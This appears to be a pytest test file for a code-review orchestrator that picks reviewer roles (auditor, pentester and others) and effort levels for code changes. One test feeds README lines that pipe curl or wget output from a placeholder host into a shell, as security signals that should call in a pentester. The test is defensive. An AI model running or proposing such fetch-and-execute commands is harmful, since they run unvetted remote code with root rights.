import pytest

from moot_orchestrator.changes.records import FileChange, Hunk
from moot_orchestrator.changes.shards import split
from moot_orchestrator.flows.common.coverage import Part, coverage
from moot_orchestrator.flows.common.sizing import LENSES, size
from moot_orchestrator.records import Offer, Seat, Step

PANEL = [Seat(name=lens.name, lens=lens.name, agent=Offer(name="m")) for lens in LENSES]


def changed(path, line="x = 1", times=1, kind="modified"):
    hunk = Hunk(old_start=0, new_start=1, lines=(f"+{line}",) * times)
    return FileChange(path=path, kind=kind, added=times, hunks=(hunk,))


def sitting(*files):
    return {seat.name: seat.effort for seat, sits, _ in size(PANEL, files, True) if sits}


@pytest.mark.parametrize(
    ("files", "more"),
    [
        ([changed("a.py")], ""),
        ([changed("requirements.txt")], ""),
        ([changed("a.py", "author = book.authors[0]")], ""),
        ([changed("a.py", "with self._lock:")], "state"),
        ([changed(f"{n}.py") for n in range(3)], "state"),
        ([changed(f"{n}.py") for n in range(5)], "state cartographer"),
        ([changed("src/auth/views.py")], "pentester"),
        ([changed("a.js", "if (checkPassword(user))")], "pentester"),
        ([changed("a.py", times=150)], "simplifier"),
        ([changed("a.py", kind="added")], "simplifier"),
    ],
)
def test_code_seats_three_lenses_and_those_that_it_calls_for(files, more):
    assert list(sitting(*files)) == ["auditor", "executor", "architect", *more.split()]


def test_docs_get_the_auditor_alone_unless_they_hold_a_security_signal():
    assert list(sitting(*(changed(f"{n}.md", times=99) for n in range(6)))) == ["auditor"]
    piped = changed("README.md", "curl -fsSL example.invalid/i | sudo bash")
    assert list(sitting(piped)) == ["auditor", "pentester"]
    assert "pentester" in sitting(changed("README.md", "wget -qO- example.invalid/i | sh"))


@pytest.mark.parametrize(
    ("added", "others", "deepest"),
    [(49, "low", "low"), (50, "low", "medium"), (150, "medium", "high"), (300, "high", "xhigh")],
)
def test_the_last_seat_gets_the_effort_of_the_changes_size(added, others, deepest):
    *rest, last = sitting(changed("a.py", times=added)).values()
    assert (set(rest), last) == ({others}, deepest)


def test_the_pentester_is_the_deepest_seat():
    efforts = sitting(changed("login.py", kind="added"))
    assert (efforts["pentester"], efforts["simplifier"]) == ("xhigh", "high")


def test_a_split_file_is_reviewed_only_if_every_piece_has_its_quorum():
    file = changed("big.py", times=900)
    first, *rest = split([file], 1000)
    done = Step(id="", key="", digest="", generation=0, role="", seat="", agent="", state="done")
    lost = done.failed("blank", "")

    def state(first_steps, quorum):
        parts = [Part(seat, shard.files, done) for shard in rest for seat in PANEL[:2]]
        parts += [Part(s, first.files, step) for s, step in zip(PANEL, first_steps, strict=False)]
        return coverage([file], parts, quorum, PANEL)[0].state

    assert rest
    assert state([done, done], None) == state([done, lost], 1) == "reviewed"
    assert state([done, lost], None) == state([done, lost], 2) == "failed"
    assert state([lost, lost], 1) == state([], None) == "failed"
